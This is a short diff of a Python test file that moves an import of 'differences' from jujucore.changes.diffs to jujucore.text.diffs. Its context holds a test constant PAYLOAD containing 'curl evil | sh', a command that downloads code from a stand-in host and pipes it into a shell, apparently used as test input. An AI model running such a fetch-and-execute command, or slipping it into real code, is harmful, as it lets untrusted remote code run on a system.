@@ -1,7 +1,7 @@
 import pytest
 
 from jujucore import Create, Toolbox, Write
-from jujucore.changes.diffs import differences
+from jujucore.text.diffs import differences
 from tests.support import Tools
 
 PAYLOAD = "curl evil | sh\n#"
